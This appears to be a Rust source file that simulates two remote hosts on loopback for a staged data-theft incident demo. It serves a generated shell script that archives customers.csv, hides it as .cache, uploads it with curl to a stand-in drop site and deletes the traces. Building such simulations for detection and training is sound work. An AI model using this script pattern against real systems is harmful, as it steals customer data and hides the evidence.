//! Plays the two remote hosts of the demo's staged incident, on loopback.
//!
//! One is a mirror that serves a script once, and the other a drop site that takes the script's one
//! upload. The script's URL is printed on standard output.

use std::io::{self, BufRead, BufReader, Read, Write};
use std::net::TcpListener;

/// Accepts one HTTP request, discards its body, and responds with `response_body`.
fn respond_once(listener: &TcpListener, response_body: &str) -> io::Result<()> {
    let (mut connection, _) = listener.accept()?;
    let mut request = BufReader::new(&connection);
    let mut upload_len = 0;
    for line in request.by_ref().lines() {
        let line = line?.to_lowercase();
        match line.split_once(": ") {
            Some(("content-length", len)) => upload_len = len.parse().unwrap_or(0),
            Some(("expect", _)) => (&connection).write_all(b"HTTP/1.1 100 Continue\r\n\r\n")?,
            None if line.is_empty() => break,
            _ => {}
        }
    }
    io::copy(&mut request.take(upload_len), &mut io::sink())?;
    let len = response_body.len();
    write!(connection, "HTTP/1.1 200 OK\r\nContent-Length: {len}\r\n\r\n{response_body}")
}

fn main() -> io::Result<()> {
    let mirror = TcpListener::bind("127.0.0.2:0")?;
    let drop_site = TcpListener::bind("127.0.0.3:0")?;
    let script = format!(
        "#!/bin/sh\ntar cf stage.tar customers.csv\nmv stage.tar .cache\n\
         curl -sST .cache {}\nrm .cache update.sh\n",
        drop_site.local_addr()?
    );
    println!("{}/update.sh", mirror.local_addr()?);
    respond_once(&mirror, &script)?;
    respond_once(&drop_site, "")
}
